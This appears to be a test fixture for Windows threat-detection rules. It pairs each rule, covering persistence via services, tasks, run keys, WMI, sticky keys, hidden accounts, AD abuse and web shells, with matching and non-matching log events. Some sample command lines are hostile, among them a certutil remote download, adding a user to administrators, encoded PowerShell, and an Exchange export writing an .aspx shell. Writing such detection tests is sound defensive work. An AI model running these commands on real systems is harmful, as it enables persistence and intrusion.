Service runs from a temporary or public folder:
  match:
    - - {log: Security, id: 4697, data: ['ServiceName=UpdateHelper', 'ServiceFileName=C:\Windows\Temp\helper.exe']}
    - - {log: System, id: 7045, data: ['ServiceName=UpdateHelper', 'ImagePath=C:\Users\Public\helper.exe']}
  miss:
    - - {log: System, id: 7045, data: ['ServiceName=Helper', 'ImagePath=C:\Program Files\Templates\helper.exe']}
Service runs from a user's profile or a share:
  match:
    - - {log: System, id: 7045, data: ['ServiceName=a', 'ImagePath=C:\Users\ann\AppData\Roaming\a.exe']}
  miss:
    - - {log: System, id: 7045, data: ['ServiceName=a', 'ImagePath=C:\ProgramData\Example\a.exe']}
Service runs a shell or a script:
  match:
    - - {log: System, id: 7045, data: ['ServiceName=a', 'ImagePath=cmd.exe /c C:\a.bat']}
  miss:
    - - {log: System, id: 7045, data: ['ServiceName=a', 'ImagePath=C:\Windows\System32\svchost.exe -k netsvcs']}
Service runs a dangerous command:
  match:
    - - {log: System, id: 7045, data: ['ServiceName=a', 'ImagePath=certutil -urlcache -f https://example.com/a a']}
  miss:
    - - {log: System, id: 7045, data: ['ServiceName=a', 'ImagePath=C:\Windows\System32\certsrv.exe']}
Service created or altered to run a suspect command:
  match:
    - - {process: 'sc.exe create a binPath= "cmd.exe /c C:\a.bat"'}
  miss:
    - - {process: 'sc.exe create a binPath= "C:\Program Files\Example\a.exe"'}
Service's command in the registry is a shell:
  match:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKLM\System\CurrentControlSet\Services\a\ImagePath', 'Details=%COMSPEC% /c a.bat']}
  miss:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKLM\System\CurrentControlSet\Services\a\ImagePath', 'Details=C:\Program Files\a.exe']}
Scheduled task runs a dangerous command:
  match:
    - - {log: Security, id: 4698, data: ['TaskName=\a', 'TaskContent=<Exec><Command>powershell.exe</Command><Arguments>-enc ZQBjAGgAbwA=</Arguments></Exec>']}
  miss:
    - - {log: Security, id: 4698, data: ['TaskName=\a', 'TaskContent=<Exec><Command>powershell.exe</Command><Arguments>-File C:\a.ps1</Arguments></Exec>']}
Scheduled task runs from a temporary or public folder:
  match:
    - - {log: Security, id: 4702, data: ['TaskName=\a', 'TaskContentNew=<Exec><Command>C:\Users\Public\a.exe</Command></Exec>']}
  miss:
    - - {log: Security, id: 4702, data: ['TaskName=\a', 'TaskContentNew=<Exec><Command>C:\Program Files\a.exe</Command></Exec>']}
Scheduled task runs a shell or a script:
  match:
    - - {log: Security, id: 4698, data: ['TaskName=\T', 'TaskContent=<Exec><Command>cmd.exe</Command><Arguments>/c a &amp; b</Arguments></Exec>']}
  miss:
    - - {log: Security, id: 4698, data: ['TaskName=\T', 'TaskContent=<Exec><Command>defrag.exe</Command></Exec>']}
Scheduled task runs from a user's profile or a share:
  match:
    - - {log: Security, id: 4698, data: ['TaskName=\a', 'TaskContent=<Exec><Command>%localappdata%\a.exe</Command></Exec>']}
  miss:
    - - {log: Security, id: 4698, data: ['TaskName=\a', 'TaskContent=<Exec><Command>%windir%\a.exe</Command></Exec>']}
Task Scheduler started a suspect program:
  match:
    - - {log: TaskScheduler, id: 200, data: ['TaskName=\a', 'ActionName=C:\Windows\Temp\a.exe']}
  miss:
    - - {log: TaskScheduler, id: 200, data: ['TaskName=\a', 'ActionName=C:\Windows\System32\defrag.exe']}
Suspect scheduled task created by a command:
  match:
    - - {process: 'schtasks.exe /create /tn a /sc onlogon /tr "cmd.exe /c C:\a.bat"'}
  miss:
    - - {process: 'schtasks.exe /create /tn a /sc daily /tr "C:\Program Files\a.exe"'}
Run key starts a script or a suspect program:
  match:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKU\S-1-5-21-1-2-3-1001\Software\Microsoft\Windows\CurrentVersion\Run\a', 'Details=C:\Users\Public\a.exe']}
  miss:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKU\S-1-5-21-1-2-3-1001\Software\Microsoft\Windows\CurrentVersion\Run\a', 'Details=C:\Program Files\a.exe']}
Autostart entry added by a command:
  match:
    - - {process: 'reg.exe add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v a /d C:\a.exe'}
  miss:
    - - {process: 'reg.exe query HKCU\Software\Microsoft\Windows\CurrentVersion\Run'}
Rarely used autostart key set:
  match:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Winlogon\Shell', 'Details=explorer.exe, a.exe']}
  miss:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Winlogon\Shell', 'Details=explorer.exe']}
COM class pointed at a temporary or public folder:
  match:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKU\S-1-5-21-1-2-3-1001_Classes\CLSID\{0}\InprocServer32\(Default)', 'Details=C:\Users\Public\a.dll']}
  miss:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKU\S-1-5-21-1-2-3-1001_Classes\CLSID\{0}\InprocServer32\(Default)', 'Details=C:\Program Files\a.dll']}
Program or script put in a startup place:
  match:
    - - {log: Sysmon, id: 11, data: ['TargetFilename=C:\Users\ann\AppData\Roaming\Microsoft\Windows\Start Menu\Programs\Startup\a.vbs']}
  miss:
    - - {log: Sysmon, id: 11, data: ['TargetFilename=C:\Users\ann\AppData\Roaming\Microsoft\Windows\Start Menu\Programs\Startup\desktop.ini']}
WMI subscription runs a command or a script:
  match:
    - - {log: Sysmon, id: 20, data: ['Operation=Created', 'Name=a', 'Type=Command Line', 'Destination=C:\a.exe']}
    - - {log: WMI, id: 5861, data: ['Namespace=//./root/subscription', 'CONSUMER=CommandLineEventConsumer="a"']}
  miss:
    - - {log: WMI, id: 5861, data: ['Namespace=//./root/subscription', 'CONSUMER=NTEventLogEventConsumer="SCM Event Log Consumer"']}
WMI subscription created by a command:
  match:
    - - {process: 'wmic.exe /namespace:\\root\subscription PATH CommandLineEventConsumer CREATE Name=a'}
  miss:
    - - {process: 'wmic.exe /namespace:\\root\subscription PATH CommandLineEventConsumer GET'}
Logon screen backdoor (sticky keys):
  match:
    - - {parent: winlogon.exe, process: 'cmd.exe sethc.exe 211'}
  miss:
    - - {parent: winlogon.exe, process: 'sethc.exe 211'}
Debugger set for an accessibility program:
  match:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Image File Execution Options\sethc.exe\Debugger', 'Details=cmd.exe']}
  miss:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Image File Execution Options\app.exe\Debugger', 'Details=vsjitdebugger.exe']}
User account created:
  match:
    - - {log: Security, id: 4720, data: ['TargetUserName=ann', 'SubjectUserName=admin']}
  miss:
    - - {log: Security, id: 4722, data: ['TargetUserName=ann', 'SubjectUserName=admin']}
'Hidden account: a user named like a computer':
  match:
    - - {log: Security, id: 4720, data: ['TargetUserName=support$', 'SubjectUserName=scanner']}
  miss:
    - - {log: Security, id: 4741, data: ['TargetUserName=PC7$', 'SubjectUserName=admin']}
    - - {log: Security, id: 4720, data: ['TargetUserName=HomeGroupUser$', 'SubjectUserSid=S-1-5-18']}
Account hidden through the registry:
  match:
    - - {log: Sysmon, id: 13, data: ['TargetObject=HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Winlogon\SpecialAccounts\UserList\a', 'Details=DWORD (0x00000000)']}
  miss:
    - - {log: Sysmon, id: 12, data: ['EventType=CreateKey', 'TargetObject=HKLM\SAM\SAM\Domains\Account\Users\Names\ann']}
Account renamed to or from a computer's name:
  match:
    - - {log: Security, id: 4781, data: ['OldTargetUserName=PC7$', 'NewTargetUserName=DC01']}
  miss:
    - - {log: Security, id: 4781, data: ['OldTargetUserName=PC7$', 'NewTargetUserName=PC8$']}
Member added to an administrators' group:
  match:
    - - {log: Security, id: 4732, data: ['TargetUserName=Administratoren', 'TargetSid=S-1-5-32-544', 'MemberSid=S-1-5-21-1-2-3-1007']}
    - - {log: Security, id: 4728, data: ['TargetUserName=Admins du domaine', 'TargetSid=S-1-5-21-1-2-3-512']}
    - - {log: Security, id: 4732, data: ['TargetUserName=DnsAdmins', 'TargetSid=S-1-5-21-1-2-3-1101']}
  miss:
    - - {log: Security, id: 4732, data: ['TargetUserName=Users', 'TargetSid=S-1-5-32-545']}
    - - {log: Security, id: 4733, data: ['TargetUserName=Administrators', 'TargetSid=S-1-5-32-544']}
Account added or promoted by a command:
  match:
    - - {process: 'net.exe localgroup administrators ann /add'}
  miss:
    - - {process: 'net.exe localgroup administrators'}
Guest account enabled:
  match:
    - - {log: Security, id: 4722, data: ['TargetUserName=Guest', 'TargetSid=S-1-5-21-1-2-3-501']}
  miss:
    - - {log: Security, id: 4722, data: ['TargetUserName=ann', 'TargetSid=S-1-5-21-1-2-3-1501']}
SID history added to an account:
  match:
    - - {log: Security, id: 4738, data: ['TargetUserName=ann', 'SidHistory=%{S-1-5-21-1-2-3-512}']}
  miss:
    - - {log: Security, id: 4738, data: ['TargetUserName=ann', 'SidHistory=-']}
Permissions changed on the domain or AdminSDHolder:
  match:
    - - {log: Security, id: 5136, data: ['ObjectDN=DC=example,DC=com', 'ObjectClass=domainDNS', 'AttributeLDAPDisplayName=nTSecurityDescriptor', 'OperationType=%%14674']}
  miss:
    - - {log: Security, id: 5136, data: ['ObjectDN=DC=example,DC=com', 'ObjectClass=domainDNS', 'AttributeLDAPDisplayName=description', 'OperationType=%%14674']}
Permissions changed on a directory object:
  match:
    - - {log: Security, id: 5136, data: ['ObjectClass=user', 'AttributeLDAPDisplayName=nTSecurityDescriptor']}
  miss:
    - - {log: Security, id: 5136, data: ['ObjectClass=user', 'AttributeLDAPDisplayName=mail']}
Kerberos delegation granted:
  match:
    - - {log: Security, id: 5136, data: ['AttributeLDAPDisplayName=msDS-AllowedToActOnBehalfOfOtherIdentity', 'OperationType=%%14674']}
  miss:
    - - {log: Security, id: 4742, data: ['TargetUserName=PC7$', 'UserAccountControl=-', 'AllowedToDelegateTo=-']}
Service name added to a user account:
  match:
    - - {log: Security, id: 5136, data: ['ObjectClass=user', 'AttributeLDAPDisplayName=servicePrincipalName', 'OperationType=%%14674']}
  miss:
    - - {log: Security, id: 5136, data: ['ObjectClass=computer', 'AttributeLDAPDisplayName=servicePrincipalName', 'OperationType=%%14674']}
Machine poses as a domain controller (DCShadow):
  match:
    - - {log: Security, id: 4742, data: ['SubjectUserName=ann', 'TargetUserName=PC7$', 'ServicePrincipalNames=HOST/PC7 GC/pc7.example.com/example.com']}
  miss:
    - - {log: Security, id: 4742, data: ['SubjectUserName=ann', 'TargetUserName=PC7$', 'ServicePrincipalNames=HOST/PC7']}
Group Policy now runs a task or a script:
  match:
    - - {log: Security, id: 5136, data: ['AttributeLDAPDisplayName=gPCMachineExtensionNames', 'AttributeValue=[{AADCED64-746C-4633-A97C-D61349046527}]', 'OperationType=%%14674']}
  miss:
    - - {log: Security, id: 5136, data: ['AttributeLDAPDisplayName=versionNumber', 'AttributeValue=7', 'OperationType=%%14674']}
Domain trust added or recovery password set:
  match:
    - - {log: Security, id: 4794, data: ['SubjectUserName=ann', 'Status=0x0']}
  miss:
    - - {log: Security, id: 4793, data: ['SubjectUserName=ann', 'Status=0x0']}
Powerful user right granted:
  match:
    - - {log: Security, id: 4704, data: ['SubjectUserSid=S-1-5-21-1-2-3-1001', 'PrivilegeList=SeDebugPrivilege']}
  miss:
    - - {log: Security, id: 4704, data: ['SubjectUserSid=S-1-5-21-1-2-3-1001', 'PrivilegeList=SeTimeZonePrivilege']}
Web server wrote a script file:
  match:
    - - {log: Sysmon, id: 11, data: ['Image=C:\Windows\System32\inetsrv\w3wp.exe', 'TargetFilename=C:\inetpub\wwwroot\a.aspx']}
  miss:
    - - {log: Sysmon, id: 11, data: ['Image=C:\Windows\System32\inetsrv\w3wp.exe', 'TargetFilename=C:\inetpub\wwwroot\a.png']}
SQL Server allowed to run commands:
  match:
    - - {log: MSSQLSERVER, id: 15457, data: ['=xp_cmdshell', '=0', '=1']}
  miss:
    - - {log: MSSQLSERVER, id: 15457, data: ['=xp_cmdshell', '=1', '=0']}
SQL Server administrator added or audit stopped:
  match:
    - - {log: MSSQLSERVER, id: 33205, data: ['=action_id:APRL statement:ALTER SERVER ROLE [sysadmin] ADD MEMBER [ann]']}
  miss:
    - - {log: MSSQLSERVER, id: 33205, data: ['=action_id:SL statement:SELECT 1']}
Scheduled task created and deleted at once:
  match:
    - - {log: TaskScheduler, id: 106, data: ['TaskName=\a']}
      - {log: TaskScheduler, id: 141, data: ['TaskName=\a']}
  miss:
    - - {log: TaskScheduler, id: 141, data: ['TaskName=\a']}
      - {log: TaskScheduler, id: 106, data: ['TaskName=\a']}
Account created and deleted within an hour:
  match:
    - - {log: Security, id: 4720, data: ['TargetSid=S-1-5-21-1-2-3-1007']}
      - {log: Security, id: 4726, data: ['TargetSid=S-1-5-21-1-2-3-1007']}
  miss:
    - - {log: Security, id: 4720, data: ['TargetSid=S-1-5-21-1-2-3-1007']}
      - {log: Security, id: 4726, data: ['TargetSid=S-1-5-21-1-2-3-1002']}
Exchange made to write a web page:
  match:
    - - {log: Exchange, id: 1, data: ['=New-MailboxExportRequest', '=-Mailbox ann -FilePath \\mail01\share\a.aspx']}
  miss:
    - - {log: Exchange, id: 1, data: ['=New-MailboxExportRequest', '=-Mailbox ann -FilePath \\mail01\share\a.pst']}
Web server or Exchange module installed:
  match:
    - - {process: 'appcmd.exe install module /name:a /image:C:\a.dll'}
  miss:
    - - {process: 'appcmd.exe list modules'}
